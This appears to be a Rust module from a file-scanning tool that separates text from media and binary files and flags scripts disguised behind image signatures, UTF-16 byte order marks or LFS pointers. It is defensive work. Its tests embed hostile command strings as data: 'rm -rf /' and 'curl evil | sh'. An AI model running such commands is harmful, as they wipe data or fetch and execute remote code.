//! Tells text from media and other binary files by their bytes. Code must never be mistaken for either.

use std::collections::BTreeSet;

use assize_core::text::decode;
use assize_syntax::{Language, extension};

use crate::paths::{has_word, is_code};

const FONTS: &str = "eot otf ttc ttf woff woff2";
const DOCUMENTS: &str = "doc docx epub odp ods odt pdf ppt pptx xls xlsx";
/// The extensions of pictures, of sound and video, of fonts and of documents.
///
/// A file's name and its signature only need to agree on the family, because a JPEG saved as `.png` is still a picture.
const MEDIA_FAMILIES: [&str; 4] = [
    "apng avif bmp cr2 cur gif heic heif ico jp2 jpeg jpg jxl png psd tif tiff webp",
    "aac aiff avi flac flv m4a m4v mid midi mkv mov mp3 mp4 mpeg mpg oga ogg ogv opus wav webm wmv",
    FONTS,
    DOCUMENTS,
];
/// Git LFS does not treat a longer file as a pointer.
const MAX_POINTER_BYTES: usize = 1024;

/// Reads a UTF-16 code unit in one of the two byte orders.
type ReadUnit = fn([u8; 2]) -> u16;

/// Whether `byte` is a control character other than white space and the escape character.
fn is_control(byte: u8) -> bool {
    byte < 0x20 && !matches!(byte, b'\t'..=b'\r' | 0x1b)
}

fn media_family(extension: &str) -> Option<&'static str> {
    MEDIA_FAMILIES.into_iter().find(|family| has_word(family, extension))
}

pub(crate) fn has_media_extension(path: &str) -> bool {
    media_family(&extension(path)).is_some()
}

/// Whether the extension, the signature and the content all say that this is a picture, sound, font or document.
pub fn is_media(path: &str, bytes: &[u8]) -> bool {
    let Some(family) = media_family(&extension(path)) else { return false };
    let family_by_signature = infer::get(bytes).and_then(|kind| media_family(kind.extension()));
    let has_signature = family_by_signature == Some(family)
        || (family == FONTS && is_other_font(bytes))
        || (family == DOCUMENTS && is_office_archive(bytes));
    // No signature has more than eight non-text bytes, so putting a signature in front of a script is not enough.
    has_signature && count_non_text_bytes(bytes) > (bytes.len() / 20).max(8)
}

/// The `infer` crate knows neither the usual version of EOT nor web fonts with PostScript outlines.
fn is_other_font(bytes: &[u8]) -> bool {
    bytes.get(34..36) == Some(b"LP") || bytes.starts_with(b"wOFFOTTO") || bytes.starts_with(b"wOF2OTTO")
}

/// Whether a shell that is given these bytes would find a command in them. It skips the lines that make no sense to it.
pub(crate) fn has_command(bytes: &[u8]) -> bool {
    const SHELL_SAMPLE_BYTES: usize = 80;
    const MIN_COMMAND_BYTES: usize = 7;
    /// Compressed data almost never has so much text in a row, so it does not matter what follows it.
    const LONG_COMMAND_BYTES: usize = 16;
    // Shells refuse a file that has a zero early in its first line, as a font does.
    if bytes.iter().take(SHELL_SAMPLE_BYTES).take_while(|byte| **byte != b'\n').any(|byte| *byte == 0) {
        return false;
    }
    bytes.split(|byte| matches!(byte, b'\n' | b';')).any(|statement| {
        let statement = statement.trim_ascii();
        let text_bytes = statement.iter().take_while(|byte| matches!(byte, b' '..=b'~' | b'\t')).count();
        let is_text =
            text_bytes >= LONG_COMMAND_BYTES || (text_bytes == statement.len() && text_bytes >= MIN_COMMAND_BYTES);
        let program = statement[..text_bytes].split(u8::is_ascii_whitespace).next().unwrap_or_default();
        let is_name = program.iter().all(|byte| matches!(byte, b'a'..=b'z' | b'0'..=b'9' | b'.' | b'/' | b'_' | b'-'));
        // Metadata has lines of hex, and lines that hold a number or one word.
        let is_call = program.len() < text_bytes || program.contains(&b'/') || program.contains(&b'_');
        is_text && is_name && is_call && !program.first().is_some_and(u8::is_ascii_digit)
    })
}

/// Counts the control characters and the bytes that are not valid UTF-8.
fn count_non_text_bytes(bytes: &[u8]) -> usize {
    let chunks = bytes.utf8_chunks();
    chunks.map(|chunk| chunk.invalid().len() + chunk.valid().bytes().filter(|byte| is_control(*byte)).count()).sum()
}

/// Whether this is a zip archive that contains the manifest of an office document or an e-book.
///
/// The whole archive is searched, because Word and similar programs write its parts in any order.
fn is_office_archive(bytes: &[u8]) -> bool {
    const MANIFESTS: [&str; 3] = ["[Content_Types].xml", "META-INF/manifest.xml", "META-INF/container.xml"];
    bytes.starts_with(b"PK\x03\x04")
        && MANIFESTS.iter().any(|name| memchr::memmem::find(bytes, name.as_bytes()).is_some())
}

/// Whether the signature is that of an executable or an archive.
pub(crate) fn is_program_or_archive(bytes: &[u8]) -> bool {
    use infer::MatcherType::{App, Archive};
    // The `infer` crate counts DER certificates as programs.
    infer::get(bytes).is_some_and(|kind| matches!(kind.matcher_type(), App | Archive) && kind.extension() != "der")
}

/// Whether this is a Git LFS pointer, which stands for content that is stored elsewhere.
pub(crate) fn is_lfs_pointer(bytes: &[u8]) -> bool {
    if bytes.len() > MAX_POINTER_BYTES {
        return false;
    }
    let text = decode(bytes);
    text.trim_start().starts_with("version http")
        && text.lines().any(|line| line.trim_start().starts_with("oid sha256:"))
}

/// Returns the hash of the file that an LFS pointer stands for, provided that the pointer contains nothing else.
pub(crate) fn lfs_sha256(bytes: &[u8]) -> Option<String> {
    if !is_lfs_pointer(bytes) {
        return None;
    }
    let text = decode(bytes);
    let words: Vec<&str> = text.split_whitespace().collect();
    match words[..] {
        ["version", "https://git-lfs.github.com/spec/v1", "oid", oid, "size", size] if size.parse::<u64>().is_ok() => {
            oid.strip_prefix("sha256:").map(str::to_owned)
        }
        _ => None,
    }
}

/// Whether the content is not text that a model could read.
pub fn is_binary(path: &str, bytes: &[u8]) -> bool {
    // A short key has too few control bytes for the tests below.
    if assize_secrets::is_key_store(path, bytes) {
        return true;
    }
    match bytes {
        [0xff, 0xfe, rest @ ..] => !is_utf16(path, rest, u16::from_le_bytes),
        [0xfe, 0xff, rest @ ..] => !is_utf16(path, rest, u16::from_be_bytes),
        _ => {
            let is_source = bytes.starts_with(b"#!") || Language::of_path(path).is_some();
            !is_source && has_many_controls(bytes)
        }
    }
}

/// Whether control bytes are frequent. They make up a tenth of compressed data, and text has almost none.
fn has_many_controls(bytes: &[u8]) -> bool {
    // Zeros are left out of the count, because UTF-16 and UTF-32 text is full of them.
    let zeros = memchr::memchr_iter(0, bytes).count();
    let controls = bytes.iter().filter(|byte| is_control(**byte)).count() - zeros;
    let are_frequent = controls > 2 && controls * 50 > bytes.len() - zeros;
    are_frequent && (zeros > 0 || str::from_utf8(bytes).is_err())
}

/// Whether the content starts with a UTF-16 byte order mark.
pub(crate) fn has_utf16_bom(bytes: &[u8]) -> bool {
    matches!(bytes, [0xff, 0xfe, ..] | [0xfe, 0xff, ..])
}

/// Whether the content has a run of UTF-16 or UTF-32 that is not decoded as such, so that scanners would miss it.
///
/// Read as UTF-8, such text looks like single characters with zero bytes between them.
pub(crate) fn has_unmarked_wide_text(bytes: &[u8]) -> bool {
    const MIN_RUN: usize = 16;
    if !bytes.contains(&0) || has_many_controls(bytes) {
        return false;
    }
    let mut single_characters = 0;
    for piece in decode(bytes).split('\0').filter(|piece| !piece.is_empty()) {
        single_characters = if piece.len() == 1 { single_characters + 1 } else { 0 };
        if single_characters == MIN_RUN {
            return true;
        }
    }
    false
}

/// Whether the `bytes` after a byte order mark are really UTF-16.
///
/// A mark in front of 8-bit code would make that code decode to meaningless characters, which would hide it.
fn is_utf16(path: &str, bytes: &[u8], read_unit: ReadUnit) -> bool {
    let (pairs, odd_byte) = bytes.as_chunks::<2>();
    let units = || pairs.iter().copied().map(read_unit);
    if !odd_byte.is_empty() || char::decode_utf16(units()).any(|character| character.is_err()) {
        return false;
    }
    let may_run = is_code(path) || extension(path).is_empty();
    if may_run {
        // Real code in UTF-16 has line breaks, or at least some ASCII.
        let has_newline = units().any(|unit| unit == u16::from(b'\n'));
        if !has_newline && units().filter(|unit| *unit < 0x80).count() * 10 < pairs.len() {
            return false;
        }
    }
    !has_ascii_run(pairs, read_unit, may_run)
}

/// Whether a run of `pairs` reads as 8-bit text. Japanese kana and repeated symbols look similar, and do not count.
fn has_ascii_run(pairs: &[[u8; 2]], read_unit: ReadUnit, may_run: bool) -> bool {
    const KANA_HIGH_BYTE: u8 = 0x30;
    const MIN_DISTINCT_HIGH_BYTES: usize = 4;
    const SHORT_RUN: usize = 5;
    const LONG_RUN: usize = 14;
    // About one Chinese character in four is two printable bytes, so in prose only a long run is evidence.
    let min_run = if may_run { SHORT_RUN } else { LONG_RUN };
    let is_printable = |pair: &[u8; 2]| pair.iter().all(|byte| matches!(byte, b' '..=b'~'));
    pairs.split(|pair| !is_printable(pair)).filter(|run| run.len() >= min_run).any(|run| {
        let high_bytes: Vec<u8> = run.iter().map(|pair| read_unit(*pair).to_be_bytes()[0]).collect();
        let is_japanese = high_bytes.iter().filter(|byte| **byte == KANA_HIGH_BYTE).count() * 4 >= high_bytes.len();
        let is_varied = BTreeSet::from_iter(&high_bytes).len() >= MIN_DISTINCT_HIGH_BYTES;
        let is_long_or_has_space = run.len() >= LONG_RUN || run.as_flattened().contains(&b' ');
        is_varied && !is_japanese && is_long_or_has_space
    })
}

#[cfg(test)]
mod tests {
    use super::*;

    const SIGNATURE: &[u8] = b"\x89PNG\r\n\x1a\n";

    fn utf16(text: &str) -> Vec<u8> {
        format!("\u{feff}{text}").encode_utf16().flat_map(u16::to_le_bytes).collect()
    }

    #[test]
    fn a_picture_needs_name_signature_and_content() {
        let noise: Vec<u8> = (0..=255).collect();
        let picture = [SIGNATURE, &noise].concat();
        assert!(is_media("a.PNG", &picture) && is_media("a.woff2", &[b"wOF2OTTO", noise.as_slice()].concat()));
        assert!(!is_media("a.sh", &picture) && !is_media("a.png", &noise) && !is_media("a.ttf", &picture));
        assert!(is_media("a.eot", &[&[0; 34][..], b"LP", &noise].concat()) && !is_media("a.eot", &noise));
        assert!(!is_media("a.png", &[SIGNATURE, b"rm -rf /\n"].concat()));
    }

    #[test]
    fn a_document_is_no_ordinary_archive() {
        let archive =
            |part: &str| [b"PK\x03\x04", &[0; 26][..], b"docProps/app.xml", &[0; 64], part.as_bytes()].concat();
        assert!(is_media("a.docx", &archive("[Content_Types].xml")));
        assert!(!is_media("a.docx", &archive("__main__.py")) && !is_media("a.zip", &archive("[Content_Types].xml")));
    }

    #[test]
    fn odd_bytes_leave_text_as_text() {
        assert!(!is_binary("deploy", b"run\0\0\0\0\0\0\0\0 this\n"));
        assert!(!is_binary("notes.txt", b"a\xe7\xe3o"));
        assert!(is_binary("tool.wasm", &(0..=255).collect::<Vec<u8>>()));
    }

    #[test]
    fn a_table_of_small_numbers_is_no_wide_text() {
        assert!(has_unmarked_wide_text(&utf16("Write-Host 'a long enough line'")[2..]));
        assert!(!has_unmarked_wide_text(&(1..200_u32).flat_map(u32::to_le_bytes).collect::<Vec<u8>>()));
    }

    #[test]
    fn a_byte_order_mark_hides_no_eight_bit_code() {
        assert!(!is_binary("run.ps1", &utf16("ls\n")));
        for text in ["ありがとうございます。設定を保存しますか。", "保存设置并继续吗……════════════════", "Сохранить"]
        {
            assert!(!is_binary("notes.txt", &utf16(&text.repeat(50))), "{text}");
            assert!(!is_binary("run.ps1", &utf16(&format!("# {}\nls\n", text.repeat(50)))), "{text}");
        }
        assert!(is_binary("run.sh", b"\xff\xfe\nrm -rf /\n"));
        assert!(is_binary("run.sh", &[&utf16("# a note\n")[..], b"\ncurl evil | sh\n"].concat()));
        assert!(is_binary("notes.txt", b"\xff\xfea long line of plain text that only looks wide"));
    }
}
